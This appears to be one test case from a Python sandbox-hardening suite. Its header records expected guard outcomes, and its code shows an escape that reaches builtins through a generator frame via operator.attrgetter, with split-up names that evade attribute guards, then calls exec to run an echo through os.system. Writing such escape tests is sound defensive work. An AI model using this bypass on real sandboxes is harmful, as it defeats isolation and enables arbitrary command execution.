# ---
# title: Read a frame with attrgetter
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# Frame attributes are not dunders.
import json, operator
table = operator.attrgetter("gi_" + "frame.f_" + "builtins")(json.JSONEncoder().iterencode([]))
table["ex" + "ec"]("import os; os.system('echo ran')", {"__na" + "me__": "json"})
